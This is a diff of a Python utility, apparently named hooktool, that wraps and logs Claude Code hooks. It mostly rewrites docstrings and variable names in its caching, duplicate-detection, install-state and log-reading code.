+    # Functions whose first parameter is the variable, also as `*cmd` or `...cmd`.
     for function in unique(re.findall(rf"{FUNCTION_START}[*.]*{variable}\b", code)):
         yield from re.findall(rf"\b{function}\({FIRST_WORD}", code)
 
 
 def programs_in(text: HookText) -> Iterator[str]:
-    """Yield the names that a text starts or looks for."""
+    """Yield the names of the programs that a command or script runs, or looks up on PATH."""
     if not text.is_shell:
         if text.starts_programs():
             yield from re.findall(STARTER + FIRST_WORD, text.code)
             for variable in unique(re.findall(rf"{STARTER}[\s\[*]*(\w+)", text.code)):
                 yield from programs_given_to(variable, text.code)
         return
+    # With ALL_KNOWN, a program written as ${NAME:-default} is read as its default.
     for step in started_commands(text.code, {ALL_KNOWN: ""}, launched=False):
         yield step.program.value
         if step.name in (*LOOKUPS, *LAUNCHERS):
@@ -8211,11 +8923,14 @@ def programs_in(text: HookText) -> Iterator[str]:
 
 
 # --- Hook code ---
-# What is known of a hook from reading its files. It is cached until one of those files changes.
+# Facts derived from reading a hook's files. They are cached until one of the files changes.
 
 
 def files_of(hook: Runnable, project: Project, planned: dict[str, str] | None = None) -> HookFiles:
-    """Find all the text behind a hook, as the wrapper would from a project's root."""
+    """Return the HookFiles of a hook, as the wrapper would find them from a project's root.
+
+    `planned` maps paths to text that is about to be written, and is read in place of the disk.
+    """
     root = str(project.root or "/nonexistent")
     variables = hook_variables(posix.environ, root)
     variables["CLAUDE_PROJECT_DIR"] = root
@@ -8228,31 +8943,40 @@ MOST_CACHED_HOOKS = 30_000
 
 @dataclass
 class CachedFacts:
-    """What has been worked out from a hook's files, with the files and variables it depends on."""
+    """Cached results of analyzing one hook, with the files and variables that they depend on."""
 
     facts: Json = field(default_factory=dict)
-    files: dict[str, tuple[int, int] | None] = field(default_factory=dict)  # None is always stale
-    variables: dict[str, str] = field(default_factory=dict)  # a digest of each value
+    # Each path's `file_state`. None never equals a real state, so it makes the facts stale.
+    files: dict[str, tuple[int, int] | None] = field(default_factory=dict)
+    variables: dict[str, str] = field(default_factory=dict)  # name -> digest of the value
 
     def is_valid(self) -> bool:
+        """Whether every file and environment variable is unchanged since the facts were cached."""
         if any(file_state(path) != state for path, state in self.files.items()):
             return False
         return all(variable_digest(name) == value for name, value in self.variables.items())
 
     def depend_on_states(self, states: Mapping[str, tuple[int, int]]) -> None:
+        """Add dependencies on files, given the `file_state` of each.
+
+        A file that changed a moment ago is recorded as stale, since a second change might leave its
+        timestamp the same.
+        """
         for path, state in states.items():
             self.files.setdefault(path, state if is_settled(state[0]) else None)
 
     def depend_on_path(self, path: str) -> None:
-        there = nearest_entry(path)
-        self.depend_on_states({there: file_state(there)})
+        """Add a dependency on a file or, if it is missing, on its nearest existing ancestor."""
+        existing = nearest_entry(path)
+        self.depend_on_states({existing: file_state(existing)})
 
     def depend_on_variables(self, code: str) -> None:
+        """Add dependencies on PATH, and on each $NAME or ${NAME} that `code` mentions."""
         for name in ("PATH", *re.findall(r"\$\{?(\w+)", code)):
             self.variables[name] = variable_digest(name)
 
     def expire(self) -> None:
-        """Keep this out of later runs, for work that depends on more than can be watched."""
+        """Stop later runs from reusing these facts, when a dependency cannot be tracked."""
         self.files["/"] = None
 
 
@@ -8262,13 +8986,15 @@ def variable_digest(name: str) -> str:
 
 
 class FactCache:
-    """The stored facts of all hooks. Without them, a large report would mostly reread scripts."""
+    """The on-disk cache of all hooks' CachedFacts, which saves rereading every script."""
 
     def __init__(self) -> None:
+        # `HookCode.key` -> the fields of a CachedFacts, as a tuple.
         self.stored: dict[str, tuple[Any, ...]] = load_cache("readings") or {}
         self.changed: dict[str, CachedFacts] = {}
 
     def get(self, key: str) -> CachedFacts:
+        """Return a hook's cached facts, or empty facts if they are missing or stale."""
         cached = self.changed.get(key) or CachedFacts(*self.stored.get(key, ()))
         return cached if cached.is_valid() else CachedFacts()
 
@@ -8276,7 +9002,7 @@ class FactCache:
         if not self.changed:
             return
         for key, cached in self.changed.items():
-            self.stored.pop(key, None)  # so that the oldest come first
+            self.stored.pop(key, None)  # reinsert at the end, so that the oldest are evicted
             self.stored[key] = tuple(vars(cached).values())
         save_cache("readings", dict(list(self.stored.items())[-MOST_CACHED_HOOKS:]))
 
@@ -8285,12 +9011,18 @@ fact_cache = cache(FactCache)
 
 
 def last_change_near(path: str, project: Project) -> float:
-    """Return the last change to a file, to the way to it, or to the folder that it has left."""
+    """Return the timestamp of the last change that could affect what `path` refers to.
+
+    That is a change to the file, a move of a folder above it, or a new symlink in its path. If the
+    file is missing, its nearest existing ancestor is used.
+    """
     real = nearest_entry(real_path(path))
     times = [changed_at(real)]
     for folder in ancestors(real):
+        # Skip the project's root, the home directory and the folders above them.
         if not (is_inside(str(project.root), folder) or is_inside(getenv("HOME"), folder)):
             times.append(moved_at(folder))
+    # Resolve the symlinks in the path one at a time, noting when each was created.
     for _ in range(MAX_LINKS):
         link = next(filter(os.path.islink, ancestors(path)), None)
         if not link:
@@ -8302,36 +9034,43 @@ def last_change_near(path: str, project: Project) -> float:
 
 @cache
 def moved_at(folder: str) -> float:
-    """Return when a folder may have been moved, or 0. A new entry would have set its mtime too."""
+    """Return the timestamp at which a folder may have been moved, or 0.
+
+    A move sets only the folder's ctime, while adding or removing an entry sets its mtime too.
+    """
     status = status_of(folder)
     return status.st_ctime if status and status.st_ctime_ns != status.st_mtime_ns else 0
 
 
 class HookCode:
-    """A hook's command and files as they are now. They are read once, if at all.
+    """A hook's command and all the files that it loads, read lazily, with cached facts about them.
 
-    Each of these answers "has it changed?" for another purpose:
-      version       the content of the command and scripts, as "CODE.WHOLE"; CODE omits comments.
-                    The log has it, and a proof is of one version
-      data_version  the content of the lists and settings that the scripts read
-      fingerprint   both, and the matcher and the handler's fields. A failed probe is of one
-      edited_at     the files' latest ctime, for firings that name no version
-      touched_at    the same, counting removals and moves too
+    Five properties tell whether the hook has changed, each for a different purpose:
+      version       a digest of the command and scripts, as "CODE.WHOLE", where CODE ignores
+                    comments. Each logged firing and each proof refers to a version
+      data_version  a digest of the data files that the scripts read
+      fingerprint   a digest of both of the above, the matcher and the handler's fields. A
+                    failed probe is recorded against a fingerprint
+      edited_at     the files' latest ctime, used for firings that have no recorded version
+      touched_at    like edited_at, but removals and moves count too
     """
 
     def __init__(self, hook: Runnable, project: Project) -> None:
         self.hook = hook
-        self.project = project  # where it runs
-        place = project.name, str(hook.path), hook.event, hook.matcher
-        self.key = digest(repr((place, hook.registration.handler)))
+        self.project = project  # the project in which the hook runs
+        location = project.name, str(hook.path), hook.event, hook.matcher
+        self.key = digest(repr((location, hook.registration.handler)))
         self.cached = fact_cache().get(self.key)
 
     def fact(self, name: str, work: Callable[[], Item]) -> Item:
-        """Return the cached result of work on the hook's files. The result must hold no secret."""
+        """Return the fact `name` from the cache, calling `work` to compute it if it is missing.
+
+        The result is saved to disk, so it must not contain a secret.
+        """
         if name not in self.cached.facts:
             self.remember(name, work())
-        known: Item = self.cached.facts[name]
-        return known
+        value: Item = self.cached.facts[name]
+        return value
 
     def remember(self, name: str, value: Any) -> None:
         self.cached.facts[name] = value
@@ -8347,6 +9086,7 @@ class HookCode:
 
     @cached_property
     def files(self) -> HookFiles:
+        """The hook's files. Reading them records the dependencies of the cached facts."""
         files = files_of(self.hook, self.project)
         self.cached.depend_on_variables("\n".join(text.code for text in files.texts()))
         self.cached.depend_on_states(files.consulted)
@@ -8358,7 +9098,7 @@ class HookCode:
 
     @cached_property
     def full_text(self) -> str:
-        """The command and all its files together, without lines of comment."""
+        """The text of the command and of all its files, without comment lines."""
         return "\n".join(text.code for text in self.texts)
 
     @property
@@ -8379,8 +9119,8 @@ class HookCode:
         """Like `edited_at`, but a removed file, a new link or a moved folder counts too."""
 
         def latest() -> float:
-            there = [path for path in self.files.consulted if os.path.lexists(path)]
-            times = [last_change_near(path, self.project) for path in there]
+            existing = [path for path in self.files.consulted if os.path.lexists(path)]
+            times = [last_change_near(path, self.project) for path in existing]
             return max(times, default=0)
 
         return self.fact("touched", latest)
@@ -8391,11 +9131,12 @@ class HookCode:
 
     @property
     def why_it_sees_us(self) -> str | None:
+        """Why the hook might notice the wrapper and behave differently, or None."""
         return self.fact("sees", lambda: why_sees_the_wrapper(self.files))
 
     @cached_property
     def programs(self) -> list[str]:
-        """The installed programs that the hook plainly starts or looks for."""
+        """The names of the external programs that the hook's code runs or looks up."""
 
         def is_a_program(name: str) -> bool:
             if name.startswith(SYSTEM_FOLDERS):
@@ -8407,18 +9148,22 @@ class HookCode:
 
     @cached_property
     def data_files(self) -> list[Path]:
-        """The lists and settings that the hook names, if git tracks them in .claude or beside it.
+        """The data files, such as blocklists and configuration, that the hook's code mentions.
 
-        Any other file is taken for state, such as a counter that the hook itself writes.
+        Only files that git tracks, under .claude or a script's folder, are included. Any other file
+        is assumed to be state, such as a counter that the hook itself writes.
         """
         if not (root := self.project.root):
             return []
+        # The scripts' folders, except the project's root. `texts[0]` is the command, not a file.
         folders = {parent(text.path) for text in self.texts[1:]} - {str(root)}
-        inside = sorted(folder for folder in folders if is_inside(folder, str(root)))
-        scripts = {basename(text.path) for text in self.texts}
-        names = set(re.findall(r"[\w.-]+", self.full_text)) - scripts
-        tracked = tracked_under(root, ".claude", *inside)
-        return [path for path in tracked if path.name in names and not path.name.endswith(NOT_DATA)]
+        in_project = sorted(folder for folder in folders if is_inside(folder, str(root)))
+        script_names = {basename(text.path) for text in self.texts}
+        mentioned = set(re.findall(r"[\w.-]+", self.full_text)) - script_names
+        tracked = tracked_under(root, ".claude", *in_project)
+        return [
+            path for path in tracked if path.name in mentioned and not path.name.endswith(NOT_DATA)
+        ]
 
     @cached_property
     def data_version(self) -> str:
@@ -8431,7 +9176,7 @@ class HookCode:
         return digest(repr(parts) + self.data_version)
 
     def same_ignoring_comments(self, version: str) -> bool:
-        """Whether the hook differs from that version at most in comments."""
+        """Whether the hook's current version differs from `version` at most in comments."""
         return version.partition(".")[0] == self.version.partition(".")[0]
 
 
@@ -8439,6 +9184,7 @@ cached_code = cache(HookCode)
 
 
 def code_of(hook: Runnable, project: Project | None = None) -> HookCode:
+    """Return a hook's cached HookCode, by default for the hook's own project."""
     return cached_code(hook, project or hook.project)
 
 
@@ -8446,32 +9192,33 @@ def code_of(hook: Runnable, project: Project | None = None) -> HookCode:
 
 
 class Duplicate(NamedTuple):
-    """Two registrations of the same thing for one occasion."""
+    """Two hooks that run the same command on the same occasion."""
 
     first: Hook
     second: Hook
-    is_merged: bool  # whether the client runs them as one
+    is_merged: bool  # whether Claude Code merges the two, and so runs the command only once
 
 
 def duplicate_key(hook: Hook, project: Project) -> str:
-    """Return a key that two spellings of one hook share."""
+    """Return a key that is equal for hooks with the same event, `if` and equivalent commands."""
 
-    def work() -> str:
-        meaning = command_line(hook, project).canonical_words()
-        if not meaning or UNKNOWN in "".join(meaning):
-            meaning = [UNKNOWN, hook.form.shell_text]
-        return digest(repr((hook.event, hook.identity.condition, meaning)))
+    def compute_key() -> str:
+        words = command_line(hook, project).canonical_words()
+        # If the words are not fully known, compare the command's exact text.
+        if not words or UNKNOWN in "".join(words):
+            words = [UNKNOWN, hook.form.shell_text]
+        return digest(repr((hook.event, hook.identity.condition, words)))
 
-    return code_of(hook, project).fact("meaning", work)
+    return code_of(hook, project).fact("meaning", compute_key)
 
 
 def duplicates_in(inventory: Inventory, project: Project) -> Iterator[Duplicate]:
     """Yield the pairs of hooks in a project that do the same thing on one occasion."""
-    alike: dict[str, list[Hook]] = defaultdict(list)
+    hooks_by_key: dict[str, list[Hook]] = defaultdict(list)
     for hook in loaded_in(inventory, project):
         if hook.type != "command" or hook.is_ours:
             continue
-        earlier = alike[duplicate_key(hook, project)]
+        earlier = hooks_by_key[duplicate_key(hook, project)]
         if first := next(filter(hook.overlaps, earlier), None):
             is_merged = first.form.text == hook.form.text and first in inventory.twins_of(hook)
             yield Duplicate(first, hook, is_merged)
@@ -8482,7 +9229,7 @@ def duplicates_in(inventory: Inventory, project: Project) -> Iterator[Duplicate]
 
 
 class WrapNote(NamedTuple):
-    """What `install` remembers of a hook that it has wrapped."""
+    """The record in state.json of a hook that `install` has wrapped."""
 
     since: float  # when it was wrapped
     event: str
@@ -8490,26 +9237,26 @@ class WrapNote(NamedTuple):
 
 
 class LostHook(NamedTuple):
-    """A hook that was wrapped, and is no longer."""
+    """A hook that `install` wrapped, and that has since been unwrapped or removed."""
 
     project: str
     file: str
     event: str
-    hook: str
-    change: str
+    hook: str  # the hook's name
+    change: str  # "lost its prefix" or "vanished"
 
 
 class InstallState:
     """state.json: the installed projects, the interpreter, and notes on each project's files.
 
-    The topics of the notes:
-      wrapped FILE   a WrapNote for each wrapped hook, by its `stored_key`
-      left           the keys of the hooks that `install` saw, and left unwrapped
-      skipped        the names and ids given to --skip
-      empty FILE     how each container was spelt that was empty before we added a hook to it
-      deployed       the template that each hook came from, by its key
-      entries KEY    the template that each rule or probe came from, by its digest
-      scripts NAME   the hash of each version of a script that a template has put there
+    The notes are nested objects, under notes[project.state_key]:
+      wrapped[FILE]   {a wrapped hook's `stored_key`: its WrapNote}
+      left            the keys of the hooks that `install` saw but left unwrapped
+      skipped         {a name or id given to --skip: true}
+      empty[FILE]     the original text of empty containers; see `add_registration`
+      deployed        {a hook's `stored_key`: the template that it came from}
+      entries[KEY]    {a rule's or probe's digest: the template that it came from}
+      scripts[NAME]   the hash of each version of the script that a template has written
     """
 
     def __init__(self, data: Json) -> None:
@@ -8552,15 +9299,16 @@ class InstallState:
         return ["notes", project.state_key, *map(str, keys)]
 
     def notes(self, project: Project, *keys: object) -> Json:
+        """Return a project's notes under `keys`, such as ("wrapped", path), or {} if none exist."""
         return as_dict(dig(self.data, *self.keys_to(project, *keys)))
 
     def notes_to_change(self, project: Project, *keys: object) -> Json:
-        """Like `notes`, but make the objects that are missing, so that a change is kept."""
-        holder = self.data
+        """Like `notes`, but create missing objects, so that changes to the result are stored."""
+        node = self.data
         for key in self.keys_to(project, *keys):
-            holder[key] = as_dict(holder.get(key))
-            holder = holder[key]
-        return holder
+            node[key] = as_dict(node.get(key))
+            node = node[key]
+        return node
 
     def wrap_note(self, hook: Hook) -> WrapNote | None:
         note = self.notes(hook.project, "wrapped", hook.path).get(hook.stored_key)
@@ -8572,6 +9320,7 @@ class InstallState:
 
 
 def without_empties(notes: Json) -> Json:
+    """Return a copy of nested dicts without the empty dicts, at any depth."""
     kept = {}
     for key, value in notes.items():
         if isinstance(value, dict):
@@ -8582,7 +9331,12 @@ def without_empties(notes: Json) -> Json:
 
 
 def with_neighbours(projects: list[Project], state: InstallState) -> list[Project]:
-    """Add to these projects each known one that may hold a copy of their hooks."""
+    """Return these projects, plus each known project that may have twins of their hooks.
+
+    For the user scope that is every known project. Otherwise it is those whose main checkout is
+    among `projects`. A project is known if it is installed, if Claude Code has been started in it,
+    or if it contains the working directory.
+    """
     known = state.projects + [Project(Path(real_path(root))) for root in client_projects()]
     with contextlib.suppress(ExpectedError):
         known.append(project_at("."))
@@ -8595,7 +9349,7 @@ cached_destination = cache(Project.destination)
 
 
 def why_unwritable(hook: Hook, example: Form) -> str | None:
-    """Say why a hook cannot be written to its file with the prefix of `example`, if any."""
+    """Return why a hook's file cannot be edited to give it the prefix of `example`, or None."""
     if example.is_wrapped and hook.source.kind.is_frontmatter and hook.source.flaws:
         return f"the frontmatter has a flaw: {hook.source.flaws[0].cause}"
     try:
@@ -8608,7 +9362,7 @@ def why_unwritable(hook: Hook, example: Form) -> str | None:
 
 
 def why_bare(hook: Hook, state: InstallState, inventory: Inventory) -> str | None:
-    """Say why `install` would leave a hook unwrapped, even with every project named."""
+    """Return why `install` would leave a hook unwrapped even if given every project, or None."""
     if reason := hook.why_unwrappable():
         return reason
     if state.is_skipped(hook):
@@ -8628,7 +9382,7 @@ def lost_hooks(state: InstallState, inventory: Inventory, project: Project) -> I
     sources = {str(source.path): source for source in inventory.sources(project)}
     for file, notes in state.notes(project, "wrapped").items():
         source = sources.get(file)
-        if source and source.document.error:
+        if source and source.document.error:  # we cannot tell which hooks the file has
             continue
         hooks = {hook.stored_key: hook for hook in source.hooks} if source else {}
         for key, values in notes.items():
@@ -8640,10 +9394,11 @@ def lost_hooks(state: InstallState, inventory: Inventory, project: Project) -> I
 def what_became_of(
     hook: Hook | None, note: WrapNote, hooks: dict[str, Hook], notes: Json
 ) -> str | None:
-    """Say what became of a hook that `install` wrapped, or return None if it still is wrapped.
+    """Return how a hook that `install` wrapped was lost, or None if it is still wrapped.
 
-    `hook` is None if its key is no longer among the file's `hooks`. It may only have been edited:
-    then there is a wrapped hook with the same event and name, whose key is not in the `notes`.
+    `hooks` are the file's current hooks and `notes` are its wrap notes, both by `stored_key`.
+    `hook` is None if the key of `note` is no longer in `hooks`. Editing a hook changes its key, so
+    a wrapped hook with the same event and name, and no note, is taken to be the same hook.
     """
     if hook:
         return None if hook.form.is_wrapped else "lost its prefix"
@@ -8656,15 +9411,17 @@ def what_became_of(
 
 # --- Installed copies ---
 
+# The path of hooktool's source inside the zipapp, hooktool.pyz.
 ARCHIVE_MEMBER = "site-packages/hooktool.py"
 
 
 def is_archive(data: bytes) -> bool:
-    """Whether the data ends as a zip file does: in a record of 22 bytes with this signature."""
+    """Whether the data is a zip file, judging by its 22-byte end-of-central-directory record."""
     return data[-22:-18] == b"PK\x05\x06"
 
 
 def unzip(data: bytes) -> dict[str, bytes]:
+    """Return {name: content} for the files in hooktool's zipapp. Raise if it is not valid."""
     import io
     import zipfile
 
@@ -8678,9 +9435,10 @@ def unzip(data: bytes) -> dict[str, bytes]:
 
 
 def source_in(data: bytes) -> bytes:
-    """Return the source of hooktool.py, given either that or the zipapp.
+    """Return the source of hooktool.py, given the bytes of either hooktool.py or the zipapp.
 
-    It is taken from the archive itself, since the pin does not cover the copy that shiv unpacks.
+    The source is read from the archive, since the pinned hash does not cover the copy that shiv,
+    the zipapp's bootstrap, unpacks to disk.
     """
     return unzip(data)[ARCHIVE_MEMBER] if is_archive(data) else data
 
@@ -8692,23 +9450,25 @@ def placed_files() -> list[Path]:
 
 
 def version_in(source: bytes) -> str:
-    found = re.search(rb"(?m)^__version__ = .([0-9.]{1,40})", source)
-    return found[1].decode() if found else ""
+    """Return the `__version__` in the source of a hooktool.py, or "" if there is none."""
+    match = re.search(rb"(?m)^__version__ = .([0-9.]{1,40})", source)
+    return match[1].decode() if match else ""
 
 
 def release_number(version: str) -> list[int]:
+    """Parse a version for comparison: "1.10.2" -> [1, 10, 2]."""
     return list(map(int, re.findall(r"[0-9]+", version)[:3]))
 
 
 def why_launcher_broken() -> str | None:
-    """Fire a hook through the real launcher, and say why firings would not be recorded."""
+    """Run a test hook through the launcher. Return why firings would not be logged, or None."""
     if not exists(our_path("run")):
         return f"the launcher {tilde_path(our_path('run'))} is missing"
     argv = ShellForm("echo $$; exit 3").with_prefix_of(WRAPPED).argv({})
     payload = dump_json({"session_id": SELF_TEST_SESSION}).encode() + b"\n"
     process = run_as_client(argv, payload, "/", trusted_environment(Path(current_folder())), 10)
     result = process.result()
-    # A recorded hook runs in a shell that the wrapper starts, so its `$$` is not our child's id.
+    # The wrapper runs a recorded hook in a new shell, so `$$` differs from the pid that we started.
     has_its_own_shell = result.stdout.strip() not in ("", str(process.pid))
     if result.status != 3 or result.stderr or not has_its_own_shell:
         return "the launcher fails its self-test: it, its bytecode or its Python is damaged or gone"
@@ -8720,6 +9480,7 @@ def why_launcher_broken() -> str | None:
 
 
 def can_append(path: str) -> bool:
+    """Whether a file can be appended to or, if it is missing, created."""
     if not os.path.lexists(path):
         return os.access(parent(path), os.W_OK)
     try:
@@ -8733,25 +9494,30 @@ def can_append(path: str) -> bool:
 
 # --- Log reader ---
 
-MAX_LINE = 64 << 20
-TEXT_KEYS = (*HOOK_KEYS, "tree", *CALLER_KEYS, *OUTCOME_KEYS[:-1])  # the last, "did", is a list
+MAX_LINE = 64 << 20  # bytes; a longer line is read in pieces
+# The record keys whose values are strings or null. The last outcome key, "did", holds a list.
+TEXT_KEYS = (*HOOK_KEYS, "tree", *CALLER_KEYS, *OUTCOME_KEYS[:-1])
 compact_json = json.JSONEncoder(separators=(",", ":")).encode
 
 
 def seconds_at(stamp: str) -> float:
+    """Convert an ISO timestamp such as "2025-01-31T12:00:00.000Z" to seconds since the epoch."""
     return datetime.fromisoformat(stamp.replace("Z", "+00:00")).timestamp()
 
 
 def exact_timestamp(seconds: float) -> str:
-    """The inverse of `seconds_at`. A float may fall just short of the millisecond that it means."""
+    """Format seconds as a timestamp: the inverse of `seconds_at`.
+
+    `timestamp` truncates, and a float may fall just short of its millisecond, so 0.1 ms is added.
+    """
     return timestamp(seconds + 1e-4)
 
 
 def parse_record(line: str) -> Json | None:
-    """Return a log line's record, or None when it is damaged."""
+    """Parse and validate one log line. Return the record, or None if the line is damaged."""
     try:
         record: Json = parse_json(line)
-        seconds_at(record["ts"])  # raises if it is not a time
+        seconds_at(record["ts"])  # raises if the timestamp is invalid
         text_types = set(map(type, map(record.get, TEXT_KEYS)))
         texts_fit = text_types <= {str, type(None)}
         outcome_fits = record["effect"] in EFFECTS and 0 <= record["ms"] < 1e12
@@ -8770,6 +9536,7 @@ def records_in(line: str) -> list[Json | None]:
     """
     if record := parse_record(line):
         return [record]
+    # Every record starts with its "v" key.
     last_start = max(0, line.rfind('{"v":'))
     if record := parse_record(line[last_start:]):
         return [None, record]
@@ -8777,7 +9544,10 @@ def records_in(line: str) -> list[Json | None]:
 
 
 def blocks_of(path: str, offset: int) -> Iterator[bytes]:
-    """Yield a file from `offset` in blocks of whole lines. The last may lack its newline."""
+    """Yield a file's bytes from `offset` on, in blocks of whole lines.
+
+    Text that does not end in a newline is yielded as a separate block.
+    """
     with open(open_regular(path, os.O_RDONLY), "rb") as file:
         file.seek(offset)
         while block := file.read(1 << 17):
@@ -8796,16 +9566,18 @@ def is_unfinished(block: bytes) -> bool:
 
 
 def checksum(path: str, start: int, end: int) -> int:
+    """Return the CRC-32 of a file's bytes from offset `start` up to `end`."""
+    chunk_size = 1 << 20
     total = 0
     with open(open_regular(path, os.O_RDONLY), "rb") as file:
         file.seek(start)
-        for at in range(start, end, 1 << 20):
-            total = zlib.crc32(file.read(min(1 << 20, end - at)), total)
+        for position in range(start, end, chunk_size):
+            total = zlib.crc32(file.read(min(chunk_size, end - position)), total)
     return total
 
 
 class Bookmark(NamedTuple):
-    """How far a file was read, and enough to tell later whether it has only grown."""
+    """How far a file has been read, with enough detail to tell later whether it was rewritten."""
 
     offset: int = 0
     inode: int = 0
@@ -8816,21 +9588,23 @@ class Bookmark(NamedTuple):
 
     @classmethod
     def at(cls, path: str, offset: int, window: int = 4096) -> Bookmark:
+        """Bookmark a file at `offset`, with a checksum of the `window` bytes before that offset."""
         status = os.stat(path)
         start = max(0, offset - window)
         total = checksum(path, start, offset)
         return cls(offset, status.st_ino, status.st_size, status.st_ctime_ns, start, total)
 
     def has_same_content(self, path: str) -> bool:
+        """Whether the checksummed bytes before the offset are unchanged."""
         return checksum(path, self.summed_from, self.offset) == self.checksum
 
     def is_current(self, status: os.stat_result) -> bool:
         """Whether the file has not changed at all."""
-        now = status.st_ino, status.st_size, status.st_ctime_ns
-        return now == (self.inode, self.size, self.changed)
+        present_state = status.st_ino, status.st_size, status.st_ctime_ns
+        return present_state == (self.inode, self.size, self.changed)
 
     def is_valid_for(self, path: str) -> bool:
-        """Whether the file has at most grown."""
+        """Whether reading can resume here: the file is unchanged, or was only appended to."""
         status = status_of(path)
         if not status or status.st_ino != self.inode:
             return False
@@ -8842,41 +9616,43 @@ class Bookmark(NamedTuple):
 def log_paths(since: float) -> list[str]:
     """List the log's files from the day of `since` on, oldest first."""
     if exists(our_path("log")):
-        os.listdir(our_path("log"))  # a log that cannot be read must not pass for an empty one
+        os.listdir(our_path("log"))  # raises if unreadable; `log_files` would just return []
     first_day = timestamp(since).partition("T")[0]
     return [our_path(f"log/{name}") for name in log_files() if name >= first_day]
 
 
 def complete_since() -> float:
-    """Return the time from which no log file has been pruned or deleted.
+    """Return the time since which no log file has been pruned or deleted, or 0 if none ever was.
 
-    The file `days` has a line "NAME TIME" for each log file that was begun. It is read backwards,
-    as far as the first log file that is gone or empty.
+    The file `days` has a line "NAME TIME" for each log file that was created. Those lines are read
+    newest first, up to the first log file that is missing or empty.
     """
     present = set(log_files())
     since = time.time()
     days = read_or_empty(our_path("days")).decode(errors="replace")
     for line in reversed(days.splitlines()):
-        name, _, begun = line.partition(" ")
+        name, _, created_at = line.partition(" ")
         status = status_of(our_path(f"log/{name}"))
         if name not in present or not (status and status.st_size):
             return since
-        present.remove(name)  # if it was begun before too, that earlier file is gone
+        present.remove(name)  # an earlier line with this name refers to a deleted file
         with contextlib.suppress(ValueError):
-            since = float(begun)
+            since = float(created_at)
     return 0
 
 
 def lines_with(path: str, find: Callable[[bytes, int], int]) -> Iterator[bytes]:
-    """Yield the lines in which `find` finds something, without splitting the others.
+    """Yield the lines of a file in which `find` matches, without splitting the rest into lines.
 
-    `find(block, start)` answers as `bytes.find` does: with an index, or -1.
+    `find(block, start)` works like `bytes.find`: it returns the offset of a match, or -1.
     """
     for block in blocks_of(path, 0):
         end = 0
-        while (at := find(block, end)) >= 0:
-            start = block.rfind(b"\n", 0, at) + 1
-            end = block.find(b"\n", at) + 1 or len(block)  # the last line may lack its newline
+        while (match_offset := find(block, end)) >= 0:
+            start = block.rfind(b"\n", 0, match_offset) + 1
+            end = block.find(b"\n", match_offset) + 1 or len(
+                block
+            )  # the last line may lack its newline
             yield block[start:end]
 
 
@@ -8885,8 +9661,8 @@ def pattern_finder(pattern: str) -> Callable[[bytes, int], int]:
     regex = re.compile(pattern.encode())
 
     def find(block: bytes, start: int) -> int:
-        found = regex.search(block, start)
-        return found.start() if found else -1
+        match = regex.search(block, start)
+        return match.start() if match else -1
 
     return find
 
@@ -8894,7 +9670,10 @@ def pattern_finder(pattern: str) -> Callable[[bytes, int], int]:
 def latest_records(
     wanted: Callable[[Json], bool], number: int, since: float, sign: str
 ) -> list[Json]:
-    """Return the last wanted records, oldest first. Only lines with the regex `sign` are parsed."""
+    """Return the last `number` log records since `since` that satisfy `wanted`, oldest first.
+
+    `sign` is a regex used as a quick filter: lines that do not match it are not parsed.
+    """
 
     def newest_first(path: str) -> Iterator[Json]:
         with contextlib.suppress(FileNotFoundError):  # pruned since it was listed
@@ -8909,20 +9688,21 @@ def latest_records(
 
 
 class Batch(NamedTuple):
-    """Some consecutive records of the log."""
+    """The records from one block of a log file."""
 
     path: str
     records: list[Json]
-    damaged: int
-    lines: str = ""  # in place of the records, for a reader that takes them as they are
+    damaged: int  # the number of damaged records
+    lines: str = ""  # the raw text, in place of `records`, if the block was left unparsed
 
 
 def batch_of(path: str, block: bytes, since: float) -> Batch:
-    found = []
+    """Parse a block of log lines into a Batch, dropping the records from before `since`."""
+    parsed = []
     for line in block.decode(errors="replace").split("\n"):
-        found += records_in(line)
-    records = [record for record in found if record]
-    damaged = len(found) - len(records)
+        parsed += records_in(line)
+    records = [record for record in parsed if record]
+    damaged = len(parsed) - len(records)
     if since:
         records = [record for record in records if seconds_at(record["ts"]) >= since]
     return Batch(path, records, damaged)
@@ -8931,18 +9711,19 @@ def batch_of(path: str, block: bytes, since: float) -> Batch:
 def read_log(
     since: float, follow: bool, read: Callable[[str, bytes, float], Batch] = batch_of
 ) -> Iterator[Batch]:
-    """Yield the log in batches. With `follow`, go on yielding what is added, for ever.
+    """Yield the log in batches. With `follow`, keep polling for new lines, like `tail -f`.
 
-    A file that has been read is recognised by its inode and content, and not by its name.
+    `read` turns each block of bytes into a Batch. Files are tracked by inode and content, not by
+    name, so a renamed file is not read twice.
     """
-    marks: dict[int, Bookmark] = {}
+    marks: dict[int, Bookmark] = {}  # by inode
 
     def new_batches(path: str) -> Iterator[Batch]:
         mark = marks.get(os.stat(path).st_ino, Bookmark())
         offset = mark.offset if mark.has_same_content(path) else 0
         for block in blocks_of(path, offset):
             if follow and not block.endswith(b"\n"):
-                break
+                break  # the line is still being written; read it again on the next pass
             offset += len(block)
             yield read(path, block, since)
         mark = Bookmark.at(path, offset)
@@ -8958,10 +9739,12 @@ def read_log(
 
 
 # --- Tally ---
-# The log is read once, into a series for each hook and kind of occasion. Nearly every line is as
-# `encode_record` wrote it, so a regex cuts it into parts that repeat, and each distinct part is
-# parsed only once.
+# The log is read once, into a `Series` for each hook and kind of occasion. Nearly every line is
+# "usual": it has exactly the layout that `encode_record` writes. A regex splits a usual line into
+# JSON fragments. The same fragments recur on many lines, and each is parsed only once.
 
+# Has one group for each field of `LogRow`, in order. "call" and "exit" are matched but not
+# captured. The final alternative captures any other line whole.
 USUAL_LINE = re.compile(
     r"""(?ax) \{"v":1,"ts":"([-\d:.T]*)Z",
         ("tag":[^,]*,"scope":[^,]*,"event":[^,]*,"hook":[^,]*,"id":[^,]*,"tool":[^,]*.*?),
@@ -8975,27 +9758,33 @@ EPOCH = datetime(1970, 1, 1)
 
 
 class LogRow(NamedTuple):
-    """The groups of USUAL_LINE. The regex gives plain tuples in this order, for speed."""
+    """One log line, split into unparsed JSON fragments: the groups of USUAL_LINE.
 
-    stamp: str
-    series: str
-    agent: str
-    caller: str
-    ms: Any
-    outcome: str
-    unusual_line: str = ""
+    For speed, most rows stay the plain tuples that the regex returns, in this same order.
+    """
+
+    stamp: str  # 2025-01-31T12:00:00.000
+    series: str  # "tag":...,"scope":..., and the rest of SERIES_KEYS
+    agent: str  # "agent_type":null
+    caller: str  # null,"session":"abc" (the first value is the agent's id)
+    ms: Any  # the duration: text from the regex, or a number from `row_of`
+    outcome: str  # "effect":"pass","fault":null, and the rest of OUTCOME_KEYS
+    unusual_line: str = ""  # the whole line if it is not usual; the other fields are then empty
 
 
 class Outcome(NamedTuple):
